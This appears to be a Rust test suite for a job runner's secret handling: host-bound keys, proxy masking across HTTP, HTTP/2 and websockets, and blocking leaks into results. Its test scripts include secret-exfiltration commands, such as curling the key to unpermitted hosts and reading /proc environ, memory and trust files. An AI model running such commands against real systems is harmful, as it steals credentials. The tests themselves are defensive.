//! A key gets to where it is meant for, and to nowhere else.

use crate::fakes::http::{self, Tls};
use crate::fakes::web::{Server, Web};
use crate::lab::{Kind, assert_has, components, files_containing, text};
use base64::Engine;
use base64::engine::general_purpose::STANDARD;
use serde_json::{Value, json};

const KEY: &str = "sk-real-7f3a9c51e8d24b60";
const MASKED: &str = "************************";

on_both_executors!(
    only_its_host_gets_the_real_key,
    curl_git_python_and_node_trust_the_jobs_authority,
    an_echoed_key_is_masked_in_every_protocol,
    a_secret_in_a_variable_is_masked_and_holds_back_a_result,
);

fn only_its_host_gets_the_real_key(kind: Kind) {
    let web = Web::new(kind);
    let (api, other) =
        (Server::plain("127.0.0.2", Some(&web.tls)), Server::plain("127.0.0.3", Some(&web.tls)));
    let impostor = Server::plain("127.0.0.2", Some(&Tls::new()));
    web.set_secret("API_KEY", &format!("{KEY}\n"), &["--host", &api.host, "--host", &impostor.host]);
    let script = format!(
        "for host in {} {} {}; do curl -sS -H \"Authorization: Bearer $API_KEY\" https://$host/$API_KEY -d $API_KEY; done
        env > ~/env; cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline /proc/1/mem /.muster/trust/* > ~/seen 2>/dev/null
        echo looked; until test -e go; do sleep 0.05; done",
        api.host, other.host, impostor.host
    );
    // A path rule has the other host's requests read too.
    let id = web.repo.detach(&["--secret", "API_KEY", "--allow", &format!("{}/*", other.host)], &script);
    web.hub.await_log(&id, "looked");
    assert_eq!(api.headers("authorization"), [format!("Bearer {KEY}")]);
    let placeholder = String::from_utf8(api.requests()[0].body.clone()).unwrap();
    assert!(
        placeholder.starts_with("muster-placeholder-") && api.requests()[0].target.ends_with(&placeholder)
    );
    assert_eq!(other.headers("authorization"), [format!("Bearer {placeholder}")]);
    assert_eq!(impostor.requests().len(), 0);
    assert_has(&web.hub.ok(&["logs", &id]), "invalid peer certificate");

    let in_the_clear = || files_containing(&web.lab.path(""), KEY.as_bytes());
    assert_eq!(
        files_containing(&web.node.state, format!("API_KEY={placeholder}").as_bytes()).len(),
        2,
        "env and seen"
    );
    assert_eq!(in_the_clear(), [""; 0].map(std::path::PathBuf::from));
    crate::lab::until("only its container is left", || {
        web.node.containers().len() == usize::from(kind != Kind::Host)
    });
    for container in web.node.containers() {
        assert!(!components::output_of("docker", &["inspect", &container]).unwrap().contains(KEY));
    }
    std::fs::write(web.node.tree_of(&id).join("go"), "").unwrap();
    assert_eq!(web.hub.await_job(&id, "succeeded")["held"], Value::Null);
    web.node.await_clean();
    assert_eq!(in_the_clear().len(), 0);
}

fn curl_git_python_and_node_trust_the_jobs_authority(kind: Kind) {
    let web = Web::new(kind.with_languages());
    web.repo.shell("git clone -q --bare . ../served/repo.git; git -C ../served/repo.git update-server-info");
    let served = web.hub.user_home.join("served");
    let api = Server::start("127.0.0.2", Some(&web.tls), move |request, out| {
        http::send_file(out, &served, request.path())
    });
    web.set_secret("KEY", KEY, &["--host", &api.host]);
    let (host, url) = (&api.host, format!("https://{}/repo.git", api.host));
    let script = format!(
        r#"set -e; curl -sSf -H "X-Key: $KEY" {url}/HEAD
        git -c http.extraHeader="Authorization: Basic $(printf bot:$KEY | base64 -w0)" clone -q {url} clone; cat clone/a.txt
        /usr/bin/python3 -c 'import os, ssl, urllib.request as web
context = ssl.create_default_context(); context.verify_flags |= ssl.VERIFY_X509_STRICT
print(web.urlopen(web.Request("{url}/HEAD", headers={{"X-Key": os.environ["KEY"]}}), context=context).status)'
        /usr/bin/node -e 'require("http").request(process.env.HTTPS_PROXY, {{method: "CONNECT", path: "{host}"}}).on("connect", (_, socket) =>
            require("https").get("{url}/HEAD", {{socket, agent: false, headers: {{"X-Key": process.env.KEY}}}}, answer => console.log(answer.resume().statusCode))).end()'"#
    );
    let ran = web.hub.run(&["--no-repo", "--secret", "KEY"], &script).exits(0);
    assert_eq!(ran.stdout, "ref: refs/heads/trunk\none\n200\n200\n");
    assert_eq!(api.headers("x-key"), [KEY; 3]);
    assert_eq!(api.headers("authorization")[0], format!("Basic {}", STANDARD.encode(format!("bot:{KEY}"))));
}

fn an_echoed_key_is_masked_in_every_protocol(kind: Kind) {
    let web = Web::new(kind.with_languages());
    let api = Server::start("127.0.0.2", Some(&web.tls), |request, out| {
        let key = request.header("authorization").unwrap();
        let mut send = |bytes: &[u8]| out.write_all(bytes).and_then(|()| out.flush()).unwrap();
        match request.path() {
            "/halves" => {
                send(
                    format!(
                        "HTTP/1.1 200 {key}\r\nX-Echo: {key}\r\nContent-Length: {}\r\n\r\n{}",
                        key.len() + 1,
                        &key[..12]
                    )
                    .as_bytes(),
                );
                send(format!("{}\n", &key[12..]).as_bytes());
            }
            "/socket" => {
                send(
                    b"HTTP/1.1 101 Switching Protocols\r\nConnection: Upgrade\r\nUpgrade: websocket\r\n\r\n",
                );
                // It ends as the key begins, and no more comes until the job has answered.
                send(&[&[0x81, key.len() as u8 + 2], key.as_bytes(), b" s"].concat());
                let mut answer = [0; 4];
                out.read_exact(&mut answer).unwrap();
                out.write_all(&answer).unwrap();
            }
            _ => http::respond(out, "200 OK", &["Content-Encoding: gzip"], b"unreadable"),
        }
    });
    let (host, http2) = (&api.host, web.http2_echo());
    web.set_secret("KEY", KEY, &["--host", host, "--host", &http2]);
    // Into a file, since the log would mask the key whether or not the proxy has.
    let script = format!(
        r#"exec > echoes; get() {{ curl -sS --compressed -H "Authorization: $KEY" "$@" | tr -d '\r'; }}
        get -i --http1.1 https://{host}/halves; get https://{host}/compressed; get -i https://{http2}/
        curl -s -u bot:$KEY https://{host}/halves
        /usr/bin/python3 -c 'import http.client, os
link = http.client.HTTPSConnection(os.environ["HTTPS_PROXY"][7:]); link.set_tunnel("{host}")
link.request("GET", "/socket", headers={{"Connection": "Upgrade", "Upgrade": "websocket", "Authorization": os.environ["KEY"]}})
frames = link.sock.makefile("rb"); print(frames.readline())
while frames.readline().strip(): pass
print(frames.read(frames.read(2)[1])); link.sock.sendall(b"ping"); print(frames.read(4))'"#
    );
    let job = web.repo.job(&["--secret", "KEY"], &script);
    let echoes = web.repo.file(&job, "echoes");
    for expected in [
        &format!("HTTP/1.1 200 OK\nX-Echo: {MASKED}\nContent-Length: 25\n\n{MASKED}\n"),
        "it compressed its answer unasked",
        "HTTP/2 200",
        &format!("HTTP/2.0 24 bytes: {MASKED}\netag: {MASKED}"),
        &format!("Basic {}\n", "*".repeat(40)),
        &format!("101 Switching Protocols\\r\\n'\nb'{MASKED} s'\nb'ping'"),
    ] {
        assert_has(&echoes, expected);
    }
    assert_eq!(
        (&job["held"], &api.headers("accept-encoding")[..2]),
        (&Value::Null, &["identity"; 2].map(String::from)[..])
    );
}

fn a_secret_in_a_variable_is_masked_and_holds_back_a_result(kind: Kind) {
    let web = Web::new(kind);
    for (name, value) in [("KEY", KEY), ("LINES", "first secret line\nsecond secret line\n\n"), ("EMPTY", "")]
    {
        web.set_secret(name, value, &[]);
    }
    let flags = ["--secret", "KEY", "--secret", "LINES", "--secret", "EMPTY"];
    let script = r#"echo "${#KEY} [${EMPTY-unset}]"; echo "$LINES" | sed 's/^/> /' >&2
        printf "begun ${KEY%????????????}"; until test -e /tmp/go; do sleep 0.05; done; echo "${KEY#????????????} ended"
        curl -s http://$KEY.invalid/$KEY >/dev/null; echo clean > file"#;
    let id = web.repo.detach(&flags, script);
    web.hub.await_log(&id, "begun ");
    assert_eq!(files_containing(&web.lab.path(""), &KEY.as_bytes()[..12]).len(), 0);
    std::fs::write(web.node.tree_of(&id).join("../../tmp/go"), "").unwrap();
    assert_eq!(web.hub.await_job(&id, "succeeded")["held"], Value::Null);
    let log = web.hub.muster(&["logs", &id]).says("> *****************\n> ******************\n");
    assert_eq!(log.stdout, format!("24 []\nbegun {MASKED} ended\n"));
    assert_eq!(web.contacts(), [format!("denied {MASKED}.invalid:80")]);

    let script = "echo $KEY > leak; git add leak; git commit -qm add; git rm -q leak; git commit -qm remove; echo fine > file";
    web.repo.run(&flags, script).exits(0).says("it holds the secret KEY");
    let job = &web.hub.json(&["jobs"])[0];
    assert_eq!(
        (&job["held"], web.repo.changes(job)),
        (&json!("it holds the secret KEY"), vec!["A file".to_owned()])
    );
    web.lab
        .reader(&web.hub, "reader", "submitter")
        .muster(&["diff", text(&job["id"])])
        .exits(125)
        .says("only they or an admin");
}

#[test]
fn a_secret_on_a_node_is_for_its_owner_there_and_never_reaches_the_hub() {
    let kind = need!(Kind::host());
    let web = Web::new(kind);
    let (owner, api) = (web.hub.user_name(), Server::plain("127.0.0.2", None));
    let laptop = web.lab.node(&web.hub, "laptop", kind, &[]);
    for (name, flags) in [("LOGIN", &[][..]), ("BOUND", &["--host", &api.host])] {
        laptop
            .muster_with_input(
                &[&["secret", "set", name, "--on-node", "--user", &owner], flags].concat(),
                KEY,
            )
            .exits(0);
    }
    let script =
        format!("test ${{#LOGIN}} = 24; echo $LOGIN; curl -sS -H \"X-Key: $BOUND\" http://{}/", api.host);
    let job = web.repo.job(&["--secret", "LOGIN", "--secret", "BOUND", "--allow", &api.host], &script);
    assert_eq!((&job["node"], api.headers("x-key")), (&json!("laptop"), vec![KEY.to_owned()]));
    web.hub
        .run(&["--no-repo", "--secret", "LOGIN", "--node", "worker"], "true")
        .exits(125)
        .says("does not keep the secret LOGIN");
    web.lab
        .person(&web.hub, "other", "admin")
        .run(&["--no-repo", "--secret", "LOGIN"], "true")
        .exits(125)
        .says("there is no secret LOGIN");
    laptop.await_clean();
    assert_eq!(files_containing(&web.lab.path(""), KEY.as_bytes()).len(), 0);

    web.repo
        .run(&["--secret", "LOGIN"], "echo $LOGIN > leak")
        .exits(125)
        .says("must not leave the node")
        .says("its files are kept on laptop");
    assert_eq!(web.hub.json(&["jobs"])[0]["result_commit"], Value::Null);
    laptop.ok(&["secret", "rm", "LOGIN", "--on-node", "--user", &owner]);
    web.hub.run(&["--no-repo", "--secret", "LOGIN"], "true").exits(125).says("there is no secret LOGIN");
}
